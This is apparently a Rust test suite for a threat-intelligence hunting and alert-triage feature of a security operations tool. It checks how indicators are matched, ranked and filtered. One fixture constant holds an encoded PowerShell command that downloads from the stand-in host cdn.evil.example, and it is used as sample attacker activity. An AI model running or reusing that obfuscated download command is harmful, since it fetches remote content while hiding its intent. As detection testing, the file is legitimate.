use std::collections::BTreeSet;

use proptest::prelude::*;
use proptest::sample::{select, subsequence};
use serde_json::{Value, json};
use soc_core::port::Watchlist;
use soc_core::record::Classification::{Clean, Malicious, Suspicious, Unknown};
use soc_core::record::{Common, Confidence, Event, Indicator, Intel, Record};

use crate::released_store::ReleasedStore;
use crate::support::{Soc, alerts, column, intel, joined, seeded, small_soc, time};

/// `iwr http://cdn.evil.example/a`
const ENCODED: &str = "powershell -enc \
    aQB3AHIAIABoAHQAdABwADoALwAvAGMAZABuAC4AZQB2AGkAbAAuAGUAeABhAG0AcABsAGUALwBhAA==";

pub(crate) fn event(minute: u8, common: &[(Common, &str)]) -> Record {
    let at = time(&format!("2025-03-10T10:{minute:02}:00Z"));
    let mut event = Event::new(&format!("{minute} {common:?}"), at);
    common.iter().for_each(|(name, value)| event.common.push(*name, value));
    event.into()
}

fn with(mut records: Vec<Record>, listed: impl IntoIterator<Item = Intel>) -> Soc {
    records.extend(listed.into_iter().map(Record::from));
    Soc::of(records)
}

fn hunt(text: &str, listed: impl IntoIterator<Item = Intel>) -> Value {
    let soc = with(alerts(json!([{"id": "A-1", "description": text}])), listed);
    soc.answer("hunt_intel", json!({}))["indicators"].take()
}

#[test]
fn a_row_says_what_was_seen_where_and_who_lists_it() {
    let mut records = alerts(json!([
        {"id": "A-1", "timestamp": "2025-03-09T08:00:00Z", "host": "wks-1", "description": "cdn.evil.example"},
        {"id": "A-2", "timestamp": "2025-03-09T09:00:00Z", "host": "WKS-1", "ioc": "CDN.evil.example"},
    ]));
    records.push(event(1, &[(Common::Host, "dc-1"), (Common::CommandLine, ENCODED)]));
    records.push(event(2, &[(Common::SrcIp, "10.0.0.7"), (Common::Domain, "cdn.evil.example")]));
    records.push(event(3, &[(Common::Host, "other"), (Common::Domain, "notevil.example")]));
    let mut entry = intel("evil.example", Malicious);
    (entry.source, entry.category) = ("feed".into(), Some("phishing".into()));
    let answer = with(records, [entry]).answer("hunt_intel", json!({}));
    let row = json!({
        "ioc": "cdn.evil.example", "kind": "domain", "classification": "malicious",
        "match": "parent_domain", "listed": "evil.example", "source": "feed", "category": "phishing",
        "alerts": 2, "events": 2, "first": "2025-03-09T08:00:00Z", "last": "2025-03-10T10:02:00Z",
        "hosts": ["WKS-1", "dc-1"], "peers": ["10.0.0.7"], "example_id": "A-2",
    });
    assert_eq!((&answer["total"], &answer["indicators"]), (&json!(1), &json!([row])));
    assert_eq!(answer["searched"], json!({"alerts": 2, "events": 3}));
}

#[test]
fn a_peer_is_the_other_end_and_an_event_is_an_example() {
    let bad = "203.0.113.9";
    let records = vec![
        event(1, &[(Common::SrcIp, bad), (Common::DestIp, "10.0.0.1")]),
        event(2, &[(Common::SrcIp, "10.0.0.2"), (Common::DestIp, bad)]),
    ];
    let soc = with(records, [intel("203.0.113.0/24", Malicious)]);
    let row = &soc.answer("hunt_intel", json!({}))["indicators"][0];
    assert_eq!((&row["peers"], &row["alerts"]), (&json!(["10.0.0.1", "10.0.0.2"]), &json!(0)));
    let example = soc.answer("get_alert", json!({"id": row["example_id"]}));
    assert_eq!(example["event"]["src_ip"], "10.0.0.2");
}

#[test]
fn a_listed_host_is_one_row_for_all_its_urls_and_mailboxes() {
    let text = "http://evil.example/a http://evil.example/b ann@evil.example http://3405803785/x";
    let listed = ["evil.example", "https://evil.example/b", "203.0.113.9"];
    let rows = hunt(text, listed.map(|value| intel(value, Malicious)));
    assert_eq!(
        column(&rows, "ioc"),
        json!(["203.0.113.9", "evil.example", "hxxps://evil.example/b"])
    );
}

#[test]
fn only_what_the_verdict_calls_bad_is_a_row() {
    let (mut expired, mut revoked) =
        (intel("old.example", Malicious), intel("gone.example", Malicious));
    (expired.valid_until, revoked.revoked) = (Some(time("2025-01-01T00:00:00Z")), true);
    let listed = [
        expired,
        revoked,
        intel("evil.example", Malicious),
        intel("ok.evil.example", Clean),
        intel("10.0.0.0/8", Malicious),
        intel("10.0.0.9", Suspicious),
        intel("https://shared.example/bad", Malicious),
    ];
    let text =
        "old.example gone.example a.ok.evil.example 10.0.0.1 10.0.0.9 https://shared.example/x";
    assert_eq!(column(&hunt(text, listed), "ioc"), json!(["10.0.0.9"]));
}

#[test]
fn rows_go_by_verdict_then_match_confidence_and_time_across_pages() {
    let names = ["low.example", "a.wide.example", "old.example", "new.example", "sure.example"];
    let records = (0..).zip(names).map(|(n, name)| event(n, &[(Common::Domain, name)])).collect();
    let mut sure = intel("old.example", Malicious);
    sure.confidence = Some(Confidence::High);
    let bad = ["wide.example", "new.example", "sure.example"].map(|name| intel(name, Malicious));
    let soc = with(records, [sure, intel("low.example", Suspicious)].into_iter().chain(bad));
    let rows = joined(&soc.pages("hunt_intel", json!({"limit": 2})), "indicators");
    assert_eq!(
        column(&rows, "ioc"),
        json!(["old.example", "sure.example", "new.example", "a.wide.example", "low.example"])
    );
}

#[test]
fn filters_narrow_the_counts_and_a_field_of_one_kind_is_no_mistake() {
    let mut records = small_soc();
    records.push(event(1, &[(Common::Domain, "evil.example"), (Common::DestPort, "53")]));
    let soc = Soc::of(records);
    let on_port = json!({"where": [{"field": "dest_port", "values": ["53"]}]});
    let answer = soc.answer("hunt_intel", on_port);
    let row = &answer["indicators"][0];
    assert_eq!(
        (&answer["total"], &row["alerts"], &row["events"]),
        (&json!(1), &json!(0), &json!(1))
    );
    assert_eq!(answer["coverage"]["warnings"], json!([]));
    let misspelt = json!({"where": [{"field": "dest_prot", "values": ["53"]}]});
    let answer = soc.answer("hunt_intel", misspelt);
    assert_eq!(answer["coverage"]["warnings"][0]["code"], "unknown_field");
}

#[test]
fn triage_ranks_by_a_listed_value_in_any_field() {
    let mut records = alerts(json!([
        {"id": "A-1", "severity": "high", "title": "t", "host": "a", "timestamp": "2025-03-10T10:00:00Z"},
        {"id": "A-2", "severity": "high", "title": "t", "host": "b", "description": "to 203.0.113.9"},
        {"id": "A-3", "severity": "high", "title": "t", "host": "c"},
    ]));
    if let Record::Alert(alert) = &mut records[2] {
        alert.process = Some(ENCODED.into());
    }
    records.push(intel("evil.example", Malicious).into());
    records.push(intel("203.0.113.0/24", Suspicious).into());
    for soc in [Soc::over(ReleasedStore::new(records.clone())), Soc::of(records)] {
        let groups = &soc.answer("triage_alerts", json!({}))["groups"];
        assert_eq!(column(groups, "example_id"), json!(["A-3", "A-2", "A-1"]));
        assert_eq!(groups[0]["reasons"][1], "intel lists 1 of its indicators as malicious");
        let rows = &soc.answer("hunt_intel", json!({}))["indicators"];
        assert_eq!(column(rows, "hosts"), json!([["c"], ["b"]]));
    }
}

#[test]
fn a_key_gives_its_indicator_back() {
    let written = [
        "http://192.0.2.1/8",
        "https://a.example:80/X",
        "http://intranet/Path",
        r"smb://a.example/b\c",
        "[2001:db8::1]:443",
        "192.0.2.0/24",
        "Global\\Mutex",
    ];
    for one in written.map(Indicator::parse) {
        let back = Indicator::of_key(one.key());
        assert_eq!((back.key(), back.kind()), (one.key(), one.kind()));
    }
}

const SEEN: &[&str] = &[
    "evil.example",
    "a.evil.example",
    "b.a.evil.example",
    "10.0.0.1",
    "9.255.255.255",
    "203.0.113.9",
    "203.0.113.200",
    "203.0.114.1",
    "2001:db8::1",
    "fd00::1",
    "d41d8cd98f00b204e9800998ecf8427e",
];
const RANGES: &[&str] = &[
    "0.0.0.0/0",
    "8.0.0.0/6",
    "203.0.0.0/16",
    "203.0.113.0/24",
    "203.0.113.0/25",
    "2001:db8::/32",
    "::/0",
];

proptest! {
    #![proptest_config(seeded(48))]

    #[test]
    fn the_rows_are_what_get_threat_intel_calls_bad(
        texts in prop::collection::vec(subsequence(SEEN, 1..4), 1..8),
        listed in prop::collection::vec(
            (select([SEEN, RANGES].concat()), select(&[Malicious, Suspicious, Clean, Unknown][..]), 0..8u8),
            1..8,
        ),
    ) {
        let mut records = Vec::new();
        for (n, text) in (0..).zip(&texts) {
            records.push(event(n, &[(Common::CommandLine, &text.join(" "))]));
            records.extend(alerts(json!([{"id": format!("A-{n}"), "description": text[0]}])));
        }
        let entries = Vec::from_iter(listed.into_iter().map(|(value, verdict, state)| {
            let mut entry = intel(value, verdict);
            entry.revoked = state == 0;
            entry.valid_until = (state == 1).then(|| time("2025-01-01T00:00:00Z"));
            entry
        }));
        let (left, right) = entries.split_at(entries.len() / 2);
        let halves = Watchlist::union(&[Watchlist::of(left), Watchlist::of(right)]);
        prop_assert!(halves == Watchlist::of(&entries));
        let soc = with(records, entries);
        let mut expected = BTreeSet::new();
        for value in texts.concat() {
            let one = soc.answer("get_threat_intel", json!({"ioc": value}));
            let (verdict, alerts) = (&one["classification"], &one["sightings"]["count"]);
            if verdict == "malicious" || verdict == "suspicious" {
                expected.insert(json!([value, verdict, alerts, one["event_sightings"]["count"]]).to_string());
            }
        }
        let rows = soc.answer("hunt_intel", json!({"limit": 50}))["indicators"].take();
        let brief = |row: &Value| json!([row["ioc"], row["classification"], row["alerts"], row["events"]]).to_string();
        prop_assert_eq!(BTreeSet::from_iter(rows.as_array().unwrap().iter().map(brief)), expected);
    }
}
